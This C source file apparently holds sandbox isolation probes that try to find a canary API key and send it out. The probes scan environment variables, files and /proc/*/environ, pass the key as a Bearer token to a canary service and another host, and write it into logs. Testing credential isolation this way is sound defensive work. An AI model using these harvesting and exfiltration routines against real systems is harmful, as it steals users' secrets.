/* Ways to learn the canary provider's key, or to send it elsewhere. Outside a sandbox the variable
 * holds the key itself. */
#include <fcntl.h>
#include <glob.h>
#include <stdio.h>
#include <sys/socket.h>

#include "base/alloc.h"
#include "base/file.h"
#include "base/text.h"
#include "probe/address.h"
#include "probe/attempt.h"
#include "probe/service.h"

enum {
    MAX_REPLY = 1 << 16
};

static const char *given_key(void)
{
    const char *key = getenv(KEY_VARIABLE);
    if (!key)
        attempt_abandon("the sandbox was not given the provider");
    return key;
}

static bool show_found(const struct buf *found)
{
    errno = ENOENT;
    return found->len > 0 && file_write_fd(STDOUT_FILENO, found->data, found->len);
}

bool try_find_key_in_environment(char **args)
{
    scoped_buf struct buf found = { 0 };
    given_key();
    for (char **entry = environ; *entry; entry++)
        if (strstr(*entry, KEY_PREFIX))
            buf_printf(&found, "%s\n", *entry);
    return show_found(&found);
}

bool try_find_key_in_files(char **args)
{
    scoped_buf struct buf found = { 0 };
    given_key();
    keys_in_tree(args[0], NULL, &found);
    return show_found(&found);
}

/* Among the machine's own processes it looks only at itself. */
bool try_find_key_in_proc(char **args)
{
    scoped_buf struct buf found = { 0 };
    given_key();
    scoped_free char *pattern = xasprintf("/proc/%s/{environ,cmdline}",
                                          attempt_is_apart("pid", args[0]) ? "[0-9]*" : "self");
    glob_t paths;
    if (glob(pattern, GLOB_BRACE, NULL, &paths) != 0)
        attempt_abandon("/proc lists no process");
    for (size_t i = 0; i < paths.gl_pathc; i++)
        keys_in_file(paths.gl_pathv[i], &found);
    globfree(&paths);
    return show_found(&found);
}

/* HTTP/1.0, so that the reply is not in chunks. */
static void get(char **args, const char *path, const char *fields, struct buf *reply)
{
    struct address to = address_loopback(AF_INET, (uint16_t)attempt_number(args[0], UINT16_MAX));
    if (attempt_is_apart("net", args[1]) && !attempt_resolve(HOST_NAME, &to.in.sin_addr))
        attempt_abandon("the canary service has no address");
    scoped_fd int fd = socket(AF_INET, SOCK_STREAM, 0);
    if (fd < 0 || connect(fd, &to.any, to.len) < 0 ||
        dprintf(fd, "GET %s HTTP/1.0\r\nHost: " HOST_NAME ":%s\r\n%s\r\n", path, args[0], fields) <
            0 ||
        !file_read_fd(fd, MAX_REPLY, reply) || reply->len == 0)
        attempt_abandon("the canary service does not answer");
}

static bool has_status(const struct buf *reply, const char *status)
{
    const char *space = strchr(reply->data, ' ');
    return space && text_after(space + 1, status);
}

/* It shows nothing unless the service was given the real key. */
static void get_with_key(char **args, const char *path, const char *more, struct buf *reply)
{
    scoped_free char *fields = xasprintf("Authorization: Bearer %s\r\n%s", given_key(), more);
    get(args, path, fields, reply);
    if (has_status(reply, "4"))
        attempt_abandon("the key did not reach the canary service");
}

bool try_echo(char **args)
{
    scoped_buf struct buf reply = { 0 };
    get_with_key(args, args[2], "", &reply);
    return show_found(&reply);
}

bool try_echo_in_ranges(char **args)
{
    scoped_buf struct buf joined = { 0 };
    for (int part = 0; part < 2; part++) {
        scoped_buf struct buf reply = { 0 };
        scoped_free char *range = part == 0 ? xasprintf("Range: bytes=0-%d\r\n", KEY_SIZE / 2 - 1)
                                            : xasprintf("Range: bytes=%d-\r\n", KEY_SIZE / 2);
        get_with_key(args, "/", range, &reply);
        buf_add_text(&joined, text_after(strstr(reply.data, "\r\n\r\n") ?: "", "\r\n\r\n") ?: "");
    }
    return show_found(&joined);
}

/* Where it can, it also writes to RECORD: that is the control for the search of the records. */
bool try_echo_into_records(char **args)
{
    scoped_buf struct buf replies = { 0 };
    scoped_free char *in_query = xasprintf("/?key=%s", given_key());
    const char *const paths[] = { in_query, "/header", "/coding", "/malformed" };
    for (size_t i = 0; i < ARRAY_LEN(paths); i++) {
        scoped_buf struct buf reply = { 0 };
        get_with_key(args, paths[i], "", &reply);
        buf_add(&replies, reply.data, reply.len);
    }
    scoped_fd int record = open(args[2], O_WRONLY | O_APPEND | O_CLOEXEC);
    return show_found(&replies) && (record < 0 || file_write_fd(record, replies.data, replies.len));
}

bool try_send_key(char **args)
{
    scoped_buf struct buf without = { 0 }, with = { 0 };
    get(args, "/", "", &without);
    if (!has_status(&without, "200"))
        attempt_abandon("the other host is not allowed");
    scoped_free char *fields = xasprintf("Authorization: Bearer %s\r\n", given_key());
    get(args, "/" MARK, fields, &with);
    errno = EACCES;
    return has_status(&with, "200");
}
